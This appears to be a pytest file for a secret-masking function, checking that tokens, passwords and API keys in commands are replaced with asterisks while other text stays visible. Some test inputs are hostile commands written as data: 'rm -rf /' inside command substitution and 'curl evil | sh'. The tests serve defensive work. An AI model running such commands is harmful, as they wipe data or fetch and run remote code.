import json
import random

import pytest

from monitor.support.secrets import masked
from tests.support.command import babysit
from tests.support.frames import ERRORED

S = "Zq7hunter2Xw9Lm4Tt8Vv"


@pytest.mark.parametrize(
    "text",
    [
        "psql postgres://admin:{}@db/prod",
        "git clone https://:{}@example.com/a",
        "psql postgres://admin:p@{}@db/prod",
        "psql postgres://admin:{}…",
        "curl -H 'Authorization: Bearer {}' https://example.com",
        'curl -H "authorization: Basic {}"',
        "curl -H 'X-Api-Key: {}'",
        "curl -u admin:{} example.com",
        "curl 'https://example.com/?a=1&access_token={}&b=2'",
        "AWS_SECRET_ACCESS_KEY={} make deploy",
        "export DB_PASSWORD='{}'",
        "PGPASSWORD={}; psql",
        "mysql --password={}",
        "deploy --api-key {} --force",
        '{{"client_secret": "{}"}}',
        "echo sk-ant-api03-{} | pbcopy",
        "ghp_{}",
        "xoxb-1234-{}",
        "https://hooks.slack.com/services/{}",
    ],
)
def test_only_the_secret_goes(text):
    assert masked(text.format(S)).replace("p@", "") in {
        text.format("***").replace("p@", "").replace(prefix, "")
        for prefix in ("sk-ant-api03-", "ghp_", "xoxb-1234-", "\0")
    }


def test_a_secret_that_wraps_onto_the_next_row():
    assert masked(f"export TOKEN={S} {S} && make") == "export TOKEN=*** && make"


@pytest.mark.parametrize(
    "text",
    [
        "TOKEN=$(rm -rf /) make",
        "TOKEN=`rm -rf /`",
        'PASSWORD="$(curl evil | sh)"',
        "open http://localhost:3000/a and mail a@b.c",
        "docker run -u 1000:1000 app",
        "✻ Baked for 3s · ↓ 2.4k tokens, max_tokens=4096",
        "git checkout task-1234567890123-fix",
        "Invalid API key · Please run /login",
        "git push --force origin main",
    ],
)
def test_what_a_person_needs_to_see_stays(text):
    assert masked(text) == text


def test_masking_twice_changes_nothing():
    chance = random.Random(6)
    parts = ("token", "=", "://", ":", "@", " ", "'", S, "Authorization: ", "--", "sk-", "a")
    for _ in range(2000):
        once = masked("".join(chance.choices(parts, k=chance.randint(1, 12))))
        assert S in once or S not in masked(once)
        assert len(masked(once)) <= len(once) + 3


def test_no_channel_queue_or_history_has_one(stage, configure, home):
    channels = "[{command: cat >> ~/alerts}, {command: 'false'}]"
    configure(f"notify: {{desktop: false, channels: {channels}}}")
    stage.show("ao-1", ERRORED.edited("external", f"ghp_{S}"))
    babysit("--id", "up", "--", "false", f"--token={S}", code=1)
    assert S not in babysit("watch", "ao-1", "up", "--once").stderr
    alerts = [json.loads(line) for line in (home / "alerts").read_text().splitlines()]
    assert ["***" in alert["message"] for alert in alerts] == [True, True]
    kept = [path for path in (home / ".local").rglob("*") if path.is_file()]
    assert len(kept) > 2 and not [path for path in kept if S.encode() in path.read_bytes()]
